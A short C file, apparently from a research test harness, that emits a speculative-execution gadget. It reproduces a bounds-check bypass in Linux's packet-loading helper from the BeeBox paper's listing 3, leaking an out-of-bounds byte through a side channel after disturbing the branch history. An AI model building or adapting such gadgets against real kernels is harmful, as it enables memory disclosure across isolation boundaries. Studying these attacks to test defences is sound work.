/*
 * Bounds bypass inside Linux's packet-loading helper, as in listing 3 of the BeeBox paper:
 *
 *	if (length - offset >= 1)	// in the helper: slow, and predicted to hold
 *		return data[offset];
 *	...
 *	send(what it returned);
 */
#include "gadget.h"

void emit_gadget(void)
{
	const enum reg index = R7, byte = R1;

	keep_context();
	load_input(index, INPUT_INDEX);
	/* The driver takes another way to the last run, and the helper's branch must not see that. */
	wash_history(R1);
	load_packet_byte(byte, index);
	send_byte(byte, R2);
}
